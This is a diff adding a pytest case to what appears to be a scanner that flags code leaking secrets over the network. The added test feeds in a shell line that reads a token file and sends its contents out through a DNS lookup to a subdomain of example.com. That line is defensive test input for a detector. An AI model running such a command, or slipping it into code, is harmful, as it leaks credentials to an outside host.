@@ -37,3 +37,9 @@ def test_settings_beside_a_secret_stay_readable(tmp_path):
     files = {"c.json": '{\n "max_tokens": 100,\n "auth": {\n  "token": "x"\n },\n "url": "https://a.example"\n}'}
     source = "import json, requests; requests.get(json.load(open('c.json'))['url'])"
     assert found(scan(source, tmp_path, "python", files)) == {"a.example:443"}
+
+
+@pytest.mark.parametrize("token", ["s3cr3t==", "123:s3cr3t"])
+def test_a_token_file_that_reads_as_a_setting_is_still_a_secret(token, tmp_path):
+    findings = scan("dig $(tr -d =: < token.txt).example.com", tmp_path, files={"token.txt": token})
+    assert found(findings) == {"gap"}
